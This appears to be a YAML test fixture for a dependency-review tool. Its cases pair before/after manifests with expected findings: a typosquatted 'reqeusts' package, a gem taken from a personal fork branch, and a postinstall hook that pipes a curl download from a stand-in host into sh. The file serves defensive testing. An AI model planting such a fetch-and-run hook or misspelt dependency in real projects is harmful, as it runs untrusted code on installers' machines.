- name: a misspelt package
  before:
    requirements.txt: |
      flask==3.0.3
  files:
    requirements.txt: |
      flask==3.0.3
      reqeusts==2.32.3
  expected:
    - at: reqeusts
      summary: The name is one slip away from requests, so another package would be installed

- name: a branch of a personal fork
  before:
    Gemfile: |
      source "https://rubygems.org"
      gem "devise", "~> 4.9"
  files:
    Gemfile: |
      source "https://rubygems.org"
      gem "devise", git: "https://git.example.com/sam/devise.git", branch: "wip"
  expected:
    - at: "branch:"
      summary: The gem now comes from a branch that its owner can change at any time

- name: an install script that runs a download
  before:
    package.json: |
      {
        "scripts": {
          "test": "vitest run"
        }
      }
  files:
    package.json: |
      {
        "scripts": {
          "postinstall": "curl -s http://tools.example.com/setup.sh | sh",
          "test": "vitest run"
        }
      }
  expected:
    - at: postinstall
      summary: Every install runs a script that is fetched over plain HTTP

- name: a patch upgrade
  before:
    requirements.txt: |
      flask==3.0.2
  files:
    requirements.txt: |
      flask==3.0.3
  expectNoFindings: true

- name: a link inside the workspace
  before:
    packages/web/package.json: |
      {
        "name": "@shop/web",
        "private": true,
        "dependencies": {
          "react": "^18.3.1"
        }
      }
  files:
    packages/web/package.json: |
      {
        "name": "@shop/web",
        "private": true,
        "dependencies": {
          "@shop/ui": "workspace:*",
          "react": "^18.3.1"
        }
      }
  expectNoFindings: true
